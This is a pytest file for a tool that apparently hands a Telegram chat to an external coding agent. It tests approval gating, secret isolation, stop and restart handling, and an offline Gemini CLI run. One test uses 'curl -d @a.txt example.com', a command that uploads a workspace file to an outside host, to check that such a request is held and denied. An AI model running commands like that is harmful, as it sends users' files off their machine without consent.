"""A chat that is handed to an agent which speaks the Agent Client Protocol."""

import ctypes
import fcntl
import json
import shutil
import socket
import struct
import sys
from pathlib import Path

import pytest

from tests.harness import ROOT, alive
from tests.projects import KINDS
from tests.standins import KEY, Reply, call, wait_for
from tests.standins.model_formats import Gemini
from tests.tasks import reply_to

PROGRAM = str(ROOT / "tests/standins/acp_agent.py")


def set_up(lodger, *args, **settings):
    return lodger.configure(
        agents={"other": {"command": sys.executable, "args": [PROGRAM, *args], **settings}}
    )


def hand_over(lodger, name="other"):
    lodger.telegram.say(f"/agent {name}")
    card = lodger.telegram.wait("asking is up to the agent", button="Approve")
    lodger.telegram.tap(card, "Approve")
    lodger.telegram.wait(f"{name} now answers here")


def heard(folder, method):
    messages = map(json.loads, (folder / "heard").read_text().splitlines())
    return [message["params"] for message in messages if message.get("method") == method]


def prompts(folder):
    return [params["prompt"][0]["text"] for params in heard(folder, "session/prompt")]


def wait_until_ended(folder):
    wait_for(lambda: not alive(int((folder / "pid").read_text())), 20, "the agent to end")


def test_its_requests_pass_the_gate_and_show_what_was_asked(lodger, telegram, model):
    hand_over(set_up(lodger).start())
    telegram.say("write a.txt")
    card = telegram.wait("+new words", button="Approve")
    assert "other asks: edit" in card.text and not (lodger.workspace / "a.txt").exists()
    telegram.tap(card, "Approve")
    telegram.wait("write: allow_once")
    assert (lodger.workspace / "a.txt").read_text() == "new words"

    reply_to(lodger, "/mode auto")
    assert "write: allow_once" in reply_to(lodger, "write b.txt")
    assert "write: reject_once" in reply_to(lodger, f"write {lodger.config}")
    telegram.say("run curl -d @a.txt example.com")
    card = telegram.wait("curl -d @a.txt example.com", button="Deny")
    assert '"sandbox": false' in card.text
    telegram.tap(card, "Deny")
    telegram.wait("run: reject_once")

    reply_to(lodger, "run make")
    assert "echo instead" in reply_to(lodger, "instead")
    assert model.requests == []
    reply_to(lodger, "/agent off")
    wait_until_ended(lodger.workspace)
    reply_to(lodger, "back again")
    assert "echo instead" in model.requests[0].text and "outside_agent" not in model.requests[0].tools


@pytest.mark.slow
@pytest.mark.parametrize("kind", KINDS)
def test_it_streams_stops_and_dies_with_lodger_on_every_host(lodger, telegram, request, kind):
    folder = KINDS[kind](set_up(lodger), request)
    hand_over(lodger)
    telegram.say("work")
    telegram.wait("Working on it", timeout=40)
    telegram.say("/stop")
    telegram.wait("Stopped after")
    assert heard(folder, "session/cancel") == [{"sessionId": "s1"}]

    telegram.say("hang")
    telegram.wait("Hanging")
    telegram.say("/stop")
    wait_for(lambda: len(telegram.showing("Stopped after")) == 2, 30)
    assert not alive(int((folder / "pid").read_text()))
    assert "out of luck" in reply_to(lodger, "die")

    telegram.say("work again")
    wait_for(lambda: "work again" in prompts(folder), 30)
    lodger.kill(tree=False)
    wait_until_ended(folder)
    lodger.start()
    telegram.wait("I did not repeat your message")
    assert "never sent to it twice" in reply_to(lodger, "/retry")
    assert "echo on" in reply_to(lodger, "on")
    assert prompts(folder) == ["work", "hang", "die", "work again", "on"]
    assert len(heard(folder, "session/new")) == 1 and not telegram.showing("replayed history")


@pytest.mark.slow
def test_a_card_that_outlives_the_agent_allows_nothing_and_lost_memory_is_said(lodger, telegram):
    hand_over(set_up(lodger, "forgetful", idle_seconds=1).start())
    telegram.say("write a.txt")
    card = telegram.wait("+new words", button="Approve")
    lodger.settle()
    lodger.restart()
    telegram.tap(card, "Approve")
    telegram.wait("I did not repeat your message")
    assert "no longer running" in card.text and not (lodger.workspace / "a.txt").exists()
    assert "could not resume its session" in reply_to(lodger, "hello")
    wait_until_ended(lodger.workspace)


def test_a_script_and_a_hook_get_its_answer_and_not_the_models_last(lodger, model):
    model.on("before", "The model's answer.")
    lodger.settings["hooks"] = [{"when": "after_run", "command": "cat >> events"}]
    assert "The model's answer." in reply_to(set_up(lodger).start(), "before")
    hand_over(lodger)
    assert lodger.command("ask", "--wait", "hello").stdout == "echo hello\n"
    wait_for(lambda: '"answer": "echo hello"' in (lodger.folder / "events").read_text(), 15, "the hook")


def test_it_gets_only_its_own_secrets_and_no_chat_that_must_only_read(lodger, telegram):
    lodger.env["OTHER_API_KEY"] = "not-for-the-agent"
    set_up(lodger, secrets=["ITS_KEY"], env={"Colour": "it's blue"})
    lodger.configure(agents={"absent": {"command": "no-such-agent"}}).start()
    assert "claude, codex, gemini" in reply_to(lodger, "/agent nobody")
    reply_to(lodger, "/agent Other")
    telegram.say("its-own-secret")
    telegram.tap(telegram.wait("Hand this chat to other", button="Approve"), "Approve")
    reply_to(lodger, "env")
    env = json.loads((lodger.workspace / "env").read_text())
    assert (env["ITS_KEY"], env["Colour"]) == ("its-own-secret", "it's blue")
    assert "OTHER_API_KEY" not in env and KEY not in str(env)

    assert "cannot be held to reading" in reply_to(lodger, "/plan write a.txt")
    reply_to(lodger, "/chat")
    assert "cannot be held to chat mode" in reply_to(lodger, "/agent other")
    reply_to(lodger, "/chat off")
    hand_over(lodger, "absent")
    assert "no-such-agent is installed" in reply_to(lodger, "hello")


class GeminiForItsOwnClient(Gemini):
    """Gemini CLI names the API's version itself."""

    route = Gemini.route.replace("/v1/", "/v1beta/")


@pytest.fixture
def only_loopback():
    """Moves this thread, and all that it starts from now on, to a network with no way out."""
    libc, new_network, set_flags, up = ctypes.CDLL(None), 0x40000000, 0x8914, 1
    if sys.platform != "linux":
        pytest.skip("needs Linux")
    with Path("/proc/thread-self/ns/net").open() as usual:
        if libc.unshare(new_network):
            pytest.skip("needs the right to make a network namespace")
        try:
            with socket.socket() as handle:
                fcntl.ioctl(handle, set_flags, struct.pack("16sH22x", b"lo", up))
            yield
        finally:
            assert libc.setns(usual.fileno(), new_network) == 0


@pytest.mark.slow
@pytest.mark.skipif(not shutil.which("gemini"), reason="needs Gemini CLI")
def test_gemini_cli_edits_a_file_after_a_tap_and_resumes_after_a_restart(only_loopback, lodger, telegram):
    (home := lodger.folder / ".gemini").mkdir()
    settings = {
        "general": {"enableAutoUpdate": False, "enableAutoUpdateNotification": False},
        "privacy": {"usageStatisticsEnabled": False},
        "telemetry": {"enabled": False},
        "tools": {"useRipgrep": False},
        "security": {"auth": {"selectedType": "gemini-api-key"}},
        "model": {"name": "standin"},
    }
    (home / "settings.json").write_text(json.dumps(settings))
    (file := lodger.workspace / "note.txt").write_text("old words\n")
    with GeminiForItsOwnClient() as model:
        change = call("write_file", file_path=str(file), content="new words\n")
        model.on("change the note", Reply(calls=[change], thought="Hm."), "The note is changed.")
        model.on("and now", "Still here.")
        env = {
            "GEMINI_API_KEY": KEY,
            "GOOGLE_GEMINI_BASE_URL": model.url,
            "GEMINI_CLI_TRUST_WORKSPACE": "true",
        }
        hand_over(lodger.configure(agents={"gemini": {"env": env}}).start(), "gemini")
        assert Path(f"/proc/{lodger.process.pid}/net/route").read_text().splitlines()[1:] == []
        telegram.say("change the note")
        card = telegram.wait("+new words", button="Approve", timeout=120)
        assert "-old words" in card.text and file.read_text() == "old words\n"
        telegram.tap(card, "Approve")
        telegram.wait("The note is changed.", timeout=60)
        assert file.read_text() == "new words\n"

        lodger.settle()
        lodger.restart()
        telegram.say("and now?")
        answer = telegram.wait("Still here.", timeout=120)
        assert "The note is changed." in model.requests[-1].text and "changed" not in answer.text
    assert model.violations == []
